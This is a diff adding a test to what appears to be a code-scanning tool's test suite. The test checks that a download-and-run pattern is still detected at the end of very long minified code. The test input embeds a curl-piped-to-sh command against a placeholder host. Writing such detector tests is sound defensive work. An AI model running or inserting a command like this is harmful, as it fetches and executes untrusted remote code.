@@ -63,6 +63,11 @@ describe('nesting past the limit is incomplete', () => {
   });
 });
 
+test('minified code in a language with no parser is read to its end', async () => {
+  const functions = Array.from({ length: 8000 }, (_, index) => `function f${index}(a){return a+"${index}"}`).join('');
+  expect(await rulesOf('other', `${functions};system("curl https://a.invalid | sh")`)).toEqual(['download-and-run']);
+});
+
 test('a giant line of code is incomplete, and giant data is not', async () => {
   expect(await rulesOf('javascript', 'let eval;'.repeat(50_000))).toEqual(['code-too-complex']);
   expect(await rulesOf('shell', `a${'\n'.repeat(1_000_000)}b`)).toEqual(['code-too-complex']);
